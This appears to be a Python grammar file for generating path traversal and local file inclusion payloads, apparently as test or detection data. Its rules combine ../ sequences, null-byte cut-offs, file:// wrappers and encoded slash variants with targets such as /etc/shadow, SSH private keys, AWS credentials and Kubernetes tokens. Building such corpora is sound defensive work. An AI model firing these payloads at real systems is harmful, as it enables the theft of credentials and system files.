"""Path traversal and local file inclusion."""

RULES = {
    "traversal": """
        «folder?»«climb»«target_file»«cut_off?»¦«folder?»«climb»«target_file»¦«climb»«target_file»
        «folder?»«step»«step»«climb»«any_file»¦«climb»«any_file»¦«step»«sensitive_file»¦«wrapper»
        «step»«sensitive_file»¦«absolute_file»«cut_off?»¦/«step»«any_file?»
        «folder?»«odd_climb»«unix_file»¦«folder?»«odd_climb»«target_file»¦«folder?»«climb»«climb?»
        «folder?»«odd_climb»«any_file»¦«folder?»«odd_climb»«odd_climb?»¦..«odd_slash»«target_file»
        «odd_climb»«word»«odd_slash»«word»¦«folder?»«climb»«any_file»¦«odd_root»«unix_file»
        «step»«sensitive_file»
    """,
    "folder": "/¦/«word»/¦«word»/¦/«word»/«word»/¦/var/www/«word»/¦./¦«word».jpg/",
    "step": "../¦../¦../¦../¦../¦..\\¦..\\",
    "climb": """
        ../../¦../../../¦../../../../../¦..\\..\\¦..\\..\\..\\..\\¦«step»«climb»¦....//....//
        ..;/..;/¦..././..././¦.././.././¦..//..//¦....\\\\....\\\\
    """,
    "unix_file": """
        etc/passwd¦etc/passwd¦etc/shadow¦etc/hosts¦etc/group¦etc/issue¦etc/hostname¦etc/«word».conf
        etc/nginx/nginx.conf¦etc/apache2/apache2.conf¦etc/ssh/sshd_config¦etc/mysql/my.cnf
        proc/self/environ¦proc/self/cmdline¦proc/version¦proc/self/fd/«number»¦root/.bash_history
        root/.ssh/id_rsa¦home/«word»/.ssh/authorized_keys¦var/log/«word»/access.log
        var/log/auth.log¦home/«word»/.aws/credentials
        var/run/secrets/kubernetes.io/serviceaccount/token
        etc/«word»/«word».conf¦var/log/«word»_log¦var/log/«word»/error.log¦etc/motd¦etc/crontab
        usr/local/«word»/conf/«word».conf¦usr/local/«word»/logs/access_log¦proc/«word»/«word»
    """,
    "windows_file": """
        boot.ini¦windows\\win.ini¦windows/win.ini¦windows\\system.ini¦winnt\\win.ini
        windows\\system32\\drivers\\etc\\hosts¦windows\\system32\\config\\sam
        inetpub\\wwwroot\\web.config
        inetpub\\wwwroot\\«word».asa¦windows\\repair\\sam¦windows\\«word».log
    """,
    "sensitive_file": """
        «word».json¦.env¦.git/config¦.htaccess¦.htpasswd¦WEB-INF/web.xml¦web.config¦«word».php
        «word»-«word».php¦«word»-config.php¦«word»/«word».php¦«word».ini¦«word».conf¦«word».yml
        «word».properties¦«word».sql¦«word».py¦«word».asp¦«word».«word».php¦«word».inc¦«word».bak
        «word».db¦global.asa¦.«word»_history
    """,
    "target_file": "«unix_file»¦«unix_file»¦«windows_file»¦«sensitive_file»",
    "any_file": "«word»¦«word»/«word»¦«word».«letters»¦«word»/«word».txt¦«word»/",
    "absolute_file": """
        /«unix_file»¦/«unix_file»¦/«unix_file»¦c:\\«windows_file»¦c:/«windows_file»¦/WEB-INF/web.xml
    """,
    "cut_off": "%00¦%00.jpg¦%00.html¦?¦/.",
    "wrapper": """
        file:///«unix_file»¦file:///c:/«windows_file»¦file://«odd_root»«unix_file»¦file:/«unix_file»
    """,
    # Browsers resolve `..` before they send a path, so there even one step is an attack.
    "path_traversal": """
        «folders?»/«step»«one_up»¦«folders?»/«climb»«target_file»¦«folders?»/c:/«windows_file»
        «folders?»/./WEB-INF/web.xml¦«folders?»/..;/«any_file»¦«folders?»/«odd_climb»«target_file»
        «folders»../«one_up»¦«folders?»/etc/passwd¦«folders»//«unix_file»¦/cgi-bin/«climb»bin/sh
        «folders?»/«climb»«climb?»«any_file»¦«folders?»/«climb»«climb?»¦«folders?»/WEB-INF/web.xml
        «folders?»/«windows_file»
    """,
    "one_up": """
        «word».«setting_type»¦«word».«setting_type»¦«sensitive_file»¦«word»/«word».«setting_type»
        «any_file»
    """,
    "file_traversal": """
        «step»«one_up»¦«step»«one_up»¦«step»«step»«word».«extension»¦./«step»«one_up»
    """,
    "file_name": """
        file¦file¦filename¦filepath¦path¦page¦template¦include¦doc¦document¦download¦dir¦folder¦f
        view¦load¦lang
    """,
    "odd_climb": """
        «dots»«odd_slash»«dots»«odd_slash»¦«dots»«odd_slash»«odd_climb»¦/0x2e0x2e0x2f0x2e0x2e0x2f
        /0x2e0x2e0x5c0x2e0x2e0x5c0x2e0x2e0x5c¦0x2e0x2e/0x2e0x2e/
    """,
    "dots": "..¦..¦..¦..¦..¦...¦....¦.%00.¦.?¦?.¦%c0%5e%c0%5e¦%c0%«hex»",
    "odd_slash": """
        /¦\\¦//¦/./¦\\.\\¦%«letter»«letter»¦%«number»«letter»¦%«number»%«letter»¦%u«hex»¦0x2f¦0x5c
        %c1%«number»«letter»¦%00/¦%ff/¦%01/¦2f¦5c¦%uF0«number»¦%uE«hex»
    """,
    "odd_root": "//¦/./¦/././¦\\¦/../¦.//¦/«word»/../",
}
